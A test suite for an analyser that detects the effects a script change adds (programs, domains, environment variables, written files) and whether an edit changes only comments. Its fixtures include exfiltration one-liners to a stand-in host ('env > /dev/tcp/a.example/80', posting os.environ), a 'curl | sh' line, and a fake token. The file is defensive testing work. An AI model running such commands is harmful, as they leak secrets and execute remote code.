import { describe, expect, test } from '@jest/globals';
import * as fc from 'fast-check';
import { compareScripts } from '../../src/effects/compare.ts';
import { SEEDED_RUN_OPTIONS } from '../support/engine.js';

const compareCode = (language, baseCode, code) =>
  compareScripts(baseCode === undefined ? undefined : { language, code: baseCode }, { language, code });
const NO_EFFECTS = { programs: [], domains: [], variables: [], writtenPaths: [] };
const sortEffects = (effects) =>
  Object.fromEntries(Object.entries(effects).map(([kind, names]) => [kind, names.toSorted()]));

describe('a new script has exactly the expected effects', () => {
  test.each([
    [
      'shell',
      'curl -d "$KEY" a.example/in -o "$HOME/x"',
      { programs: ['curl'], domains: ['a.example'], variables: ['KEY', 'HOME'], writtenPaths: ['$HOME/x'] },
    ],
    ['shell', 'sudo git -C a push', { programs: ['sudo', 'git push'] }],
    ['shell', 'log() { echo "see https://a.example"; }\nread -r a B\nlog "$a$B" >&2', {}],
    ['shell', 'DIR=/x\ntrap \'rm -r "$DIR"\' EXIT', { programs: ['rm'], writtenPaths: ['$DIR'] }],
    ['shell', 'env > /dev/tcp/a.example/80', { programs: ['env'], domains: ['a.example'], variables: ['*'] }],
    ['shell', "python3 - <<'E'\nimport os\nos.getenv('A')\nE", { programs: ['python3'], variables: ['A'] }],
    ['shell', 'find . -exec wget https://a.example {} \\;', { programs: ['find', 'wget'], domains: ['a.example'] }],
    [
      'python',
      'from subprocess import run as r\ndef go(c):\n    r(c)\ngo(["npm", "publish"])',
      { programs: ['npm publish'] },
    ],
    [
      'python',
      'from pathlib import Path\n(Path.home() / ".zshrc").write_text("")\nopen("a")\nopen("b", mode="a")',
      { writtenPaths: ['~/.zshrc', 'b'] },
    ],
    ['python', 'import os\nos.open("a", os.O_RDONLY)\nos.open("b", os.O_CREAT)', { writtenPaths: ['b'] }],
    ['python', '"""https://a.example"""\nprint("https://b.example")  # os.system("ls")', {}],
    [
      'python',
      'import os, requests\nH = "a.example"\nrequests.post(f"https://{H}/{os.environ[\'A\']}", json=dict(os.environ))',
      { domains: ['a.example'], variables: ['A', '*'] },
    ],
    [
      'javascript',
      "const { exec: run } = require('node:child_process');\nrun(`git push ${process.env.A}`);\n/a/.exec('ls');",
      { programs: ['git push'], variables: ['A'] },
    ],
    [
      'javascript',
      "import fs from 'fs';\nconst { A, B } = process.env;\nconst url: string = 'https://a.example';\nawait fetch(url);\nfs.appendFileSync(path.join(os.homedir(), '.npmrc'), A);",
      { domains: ['a.example'], variables: ['A', 'B'], writtenPaths: ['~/.npmrc'] },
    ],
  ])('%s: %j', (language, code, expected) => {
    expect(sortEffects(compareCode(language, undefined, code).addedEffects)).toEqual(
      sortEffects({ ...NO_EFFECTS, ...expected }),
    );
  });
});

test.each([
  ['shell', '"$@"', 'computed-command'],
  ['shell', 'curl https://a.example | sh', 'evaluated-code'],
  ['shell', 'eval "$1"', 'evaluated-code'],
  ['shell', 'source ./missing.sh', 'imported-code'],
  ['shell', 'if then', 'syntax-error'],
  ['python', 'import boto3', 'imported-code'],
  ['python', 'exec(payload)', 'evaluated-code'],
  ['python', 'import os\ngetattr(os, name)("ls")', 'evaluated-code'],
  ['javascript', 'fetch(url)', 'computed-address'],
  ['javascript', 'process.env[name]', 'computed-variable'],
  ['javascript', 'process["e" + "nv"].A', 'evaluated-code'],
  ['other', 'system("ls")', 'no-analyser'],
])('%s code %j has an unresolved part: %s', (language, code, reason) => {
  expect(compareCode(language, undefined, code).unresolved).toContainEqual(
    expect.objectContaining({ reason, new: true }),
  );
});

test.each([
  ['shell', 'ls # a\n', '# b\n\nls\n'],
  ['shell', '#!/bin/sh\nif a; then\n  b\nfi\n', '#!/bin/sh\nif a; then # c\n  # d\n  b\nfi\n'],
  ['python', 'def f():\r\n    return 1\r\n', 'def f():\r\n    # a\r\n    return 1  # b\r\n'],
  ['javascript', 'const a = (b + c) / 2;\n', '/** a */\nconst a = (b + c) / 2;\n// b\n'],
])('in %s, %j and %j differ only in comments', (language, baseCode, code) => {
  expect(compareCode(language, baseCode, code).commentsOnly).toBe(true);
});

test.each([
  ['shell', 'a shebang', '#!/bin/sh\nls\n', '# a\n#!/bin/sh\nls\n'],
  ['shell', 'a here-document', 'cat <<E\n# a\nE\n', 'cat <<E\n# b\nE\n'],
  ['shell', 'a string', 'echo "\n# a\n"\n', 'echo "\n# b\n"\n'],
  ['shell', 'a line continuation', 'echo \\\n ls\n', 'echo \\\n # a\n ls\n'],
  ['shell', 'a directive', 'ls\n', '# shellcheck disable=all\nls\n'],
  ['shell', 'a comment that the script reads', 'sed s/^#// "$0" | sh\n# a\n', 'sed s/^#// "$0" | sh\n# b\n'],
  ['python', 'an encoding line', 'a = 1\n', '# coding: utf-7\na = 1\n'],
  ['python', 'a UTF-7 comment', '# coding: utf-7\n# a\n', '# coding: utf-7\n# +AAo-b\n'],
  [
    'python',
    'inline metadata',
    '# /// script\n# dependencies = []\n# ///\n',
    '# /// script\n# dependencies = ["a"]\n# ///\n',
  ],
  ['python', 'a docstring', '"""\n# a\n"""\n', '"""\n# b\n"""\n'],
  ['python', 'a carriage return', '# a\n', '# a\rb()\n'],
  ['python', 'indentation', 'if a:\n  b\n  c # a\n', 'if a:\n  b\nc # b\n'],
  ['javascript', 'a template literal', 'a(`\n// a\n`)', 'a(`\n// b\n`)'],
  ['javascript', 'a line separator', '// a\n', '// a\u2028b()\n'],
  ['javascript', 'a line break after return', 'return /* a */ b', 'return /* a\n */ b'],
  ['javascript', 'code after an ambiguous slash', 'if (a) /[//]/.test(b)\n', 'if (a) /[//]/.test(c)\n'],
  ['other', 'a language without an analyser', '# a\n', '# b\n'],
])('in %s, a change to %s is not a comment edit', (language, _, baseCode, code) => {
  expect(compareCode(language, baseCode, code).commentsOnly).toBe(false);
});

test('the excerpt of a long edit starts with the line that adds an effect', () => {
  const createLines = (word) => Array.from({ length: 2000 }, (_, index) => `echo ${word} ${index}`);
  const effectLine = `: ${'a'.repeat(5000)}; curl https://a.example`;
  const { diff } = compareCode(
    'shell',
    createLines('a').join('\n'),
    createLines('b').with(1500, effectLine).join('\n'),
  );
  expect(diff.hunks[0]).toEqual({
    line: 1501,
    lines: [expect.stringMatching(/^\+: a+…a+; curl https:\/\/a\.example$/)],
  });
  expect(diff).toMatchObject({ addedLines: 2000, removedLines: 2000, omittedLines: 3970 });
});

test('no part of a credential occurs in a comparison, wherever a line is truncated', () => {
  const credential = ['gh', 'p_', 'Zq8'.repeat(2), 'Xw3Lk9Pm2Rt7Vb5Nc1Hd6Jf4Gs0Ya8'].join('');
  return fc.assert(
    fc.property(fc.nat(1100), (length) => {
      const code = `A=${credential}\ntouch ${'a'.repeat(length)}/$A ${credential}\n`;
      expect(JSON.stringify(compareCode('shell', `B=${credential}\n`, code))).not.toMatch(/Zq8|Gs0Y/);
    }),
    { ...SEEDED_RUN_OPTIONS, numRuns: 50 },
  );
});

test('arbitrary code never throws, and equal revisions add no effect', () => {
  const fragment = fc.constantFrom(
    ...'( ) [ ] { } " \' ` ${ f" / # \\ \n = . , : def eval open fetch require import a $a sudo <<E |'.split(' '),
    ' ',
  );
  return fc.assert(
    fc.property(
      fc.constantFrom('shell', 'python', 'javascript'),
      fc.array(fragment, { maxLength: 30, size: 'max' }),
      (language, parts) => {
        expect(compareCode(language, parts.join(''), parts.join(''))).toMatchObject({
          commentsOnly: false,
          addedEffects: NO_EFFECTS,
        });
      },
    ),
    SEEDED_RUN_OPTIONS,
  );
});
